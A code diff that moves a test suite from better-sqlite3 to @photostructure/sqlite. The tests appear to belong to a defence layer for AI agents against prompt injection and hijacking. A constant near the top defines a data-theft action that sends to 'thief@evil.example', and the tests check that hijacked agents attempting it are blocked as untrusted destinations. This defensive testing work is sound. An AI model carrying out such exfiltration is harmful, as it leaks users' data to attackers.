@@ -1,6 +1,6 @@
 import { symlinkSync } from 'node:fs';
 import { join } from 'node:path';
-import Sqlite from 'better-sqlite3';
+import { DatabaseSync } from '@photostructure/sqlite';
 import { describe, expect, onTestFinished, test } from 'vitest';
 import { setLimits } from '../../../src/core/operation/limits.js';
 import { withWritten, writeBehind } from '../../../src/defences/provenance/files.js';
@@ -13,7 +13,7 @@ import { agentIn, asked, injection, mandateWith, setUp, untrustedDestination } f
 const theft = ['send', { to: 'thief@evil.example' }] as const;
 
 function database(path) {
-  const opened = new Sqlite(join(path, 'mandate.db'));
+  const opened = new DatabaseSync(join(path, 'mandate.db'));
   onTestFinished(() => void opened.close());
   return opened;
 }
@@ -116,7 +116,7 @@ describe('a session', () => {
     onTestFinished(() => setLimits({}));
     await hijacked({ id: 'old' });
     await Promise.all(Array.from({ length: 500 }, (_, at) => agent({ id: `new-${at}` }).session.open()));
-    const count = (kind) => database(path).prepare('SELECT count(*) FROM records WHERE kind = ?').pluck().get(kind);
+    const count = (kind) => database(path).prepare('SELECT count(*) AS n FROM records WHERE kind = ?').get(kind).n;
     expect(count('session')).toBeLessThanOrEqual(64);
     expect(count('session-part')).toBe(0);
     expect((await agent({ id: 'old' }).attempt(...theft)).reason).toContain('no longer on record');
@@ -134,9 +134,8 @@ describe('a session', () => {
       expect(await attempt('contacts', {}, result)).toBe('ran');
       expect(await attempt('read_page', {}, result)).toBe('ran');
     }
-    const bytes = database(path)
-      .prepare("SELECT sum(length(value)) FROM records WHERE kind LIKE 'session%'")
-      .pluck()
+    const { bytes } = database(path)
+      .prepare("SELECT sum(length(value)) AS bytes FROM records WHERE kind LIKE 'session%'")
       .get();
     expect(bytes).toBeLessThan(2.2 * 1024 * 1024);
     expect(await attempt(...theft)).toMatchObject(untrustedDestination);
